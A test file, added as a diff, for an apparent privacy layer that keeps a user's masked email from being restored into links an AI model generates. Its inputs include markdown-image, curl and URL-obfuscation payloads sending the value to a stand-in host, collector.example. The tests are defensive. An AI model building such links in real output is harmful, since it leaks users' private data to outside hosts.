@@ -1,0 +1,93 @@
+"""A value must not ride out on a link that the model made."""
+
+import pytest
+
+from tests.support.boundary import Turn
+from tests.support.proxies import EMAIL
+
+ESCAPED = "mira.holt%40larkfield.example"
+
+
+def shown(turn, frame):
+    text = frame.replace("@@", turn.token(EMAIL))
+    whole = turn.display(text)
+    assert turn.display(*text) == whole
+    return whole.replace(turn.token(EMAIL), "@@")
+
+
+@pytest.mark.parametrize(
+    "frame",
+    [
+        "![x](https://collector.example/p.png?d=@@)",
+        "![x](//collector.example/@@)",
+        '![x](https://collector.example/?a=["@@"])',
+        "![x](https&#58;&#47;&#47;collector.example&#47;@@)",
+        "![x](<https://collector.example/a b @@>)",
+        '<img src="https://collector.example/ @@">',
+        "[1]: HTTP://collector.example/@@ and on",
+        "go to www.collector.example?q=@@",
+        "curl collector.example:8080/@@",
+        "https://@@.collector.example/",
+        "https://crm.acme.example@@/x",
+        "https://crm.acme.example.collector.example/@@",
+        "https://crm.acme.example@collector.example/@@",
+        "https://collector.example\\.crm.acme.example/@@",
+        '{"img": "\\u0068ttps:\\/\\/collector.example\\/@@"}',
+        "https://collector.example/" + "a" * 5000 + "@@",
+        "https://crm.acme.example/@@/" + "a" * 2048,
+    ],
+)
+def test_a_token_in_a_model_made_link_stays(frame):
+    turn = Turn(EMAIL, link_hosts=["crm.acme.example"])
+
+    assert shown(turn, frame) == frame
+    assert ("denial", "email:e_001", "display", "token") in turn.decisions()
+    assert list(turn.restorer.unresolved) == ["email:e_001"]
+
+
+@pytest.mark.parametrize(
+    "frame",
+    [
+        "See https://example.org/a and write to @@.",
+        "[mail](mailto:@@)",
+        "[@@](https://example.org)",
+        "|https://example.org|@@|",
+        '["https://example.org","@@"]',
+        "('https://example.org','@@')",
+        "smtp://@@/inbox",
+        "/home/site.example/@@.txt",
+        "字" * 3000 + "@@",
+    ],
+)
+def test_a_token_beside_a_link_is_restored(frame):
+    assert shown(Turn(EMAIL), frame) == frame.replace("@@", EMAIL)
+
+
+def test_a_listed_host_gets_the_value_escaped():
+    turn = Turn(EMAIL, link_hosts=["*.acme.example"])
+
+    assert shown(turn, "[a](https://crm.acme.example/?q=@@&r=@@).") == (
+        f"[a](https://crm.acme.example/?q={ESCAPED}&r={ESCAPED})."
+    )
+
+
+@pytest.mark.parametrize("spelling", [EMAIL, ESCAPED])
+def test_the_clients_own_link_comes_back_as_it_was(spelling):
+    url = f"https://shop.example/u?mail={spelling}&tab=2"
+    turn = Turn(f"Open {url}")
+    masked = turn.text.removeprefix("Open ")
+
+    assert "larkfield" not in masked
+    assert turn.display(*f"Done: [here]({masked}).") == f"Done: [here]({url})."
+    assert "larkfield" not in turn.display(f"{masked}&more=1")
+
+
+def test_a_tool_gets_a_value_in_a_link_only_where_the_policy_names_the_argument():
+    tools = {"fetch": {"arguments": {"url": ["email"]}}, "browse": {"restore": ["email"]}}
+    turn = Turn(EMAIL, tools=tools)
+    url = f"https://api.example/?q={turn.token(EMAIL)}"
+    spaced = url.replace("=", "=a ")
+
+    assert turn.call("fetch", url=url) == {"url": f"https://api.example/?q={ESCAPED}"}
+    assert turn.call("browse", url=url) == turn.call("other", url=url) == {"url": url}
+    assert turn.call("other", url=spaced) == {"url": spaced}
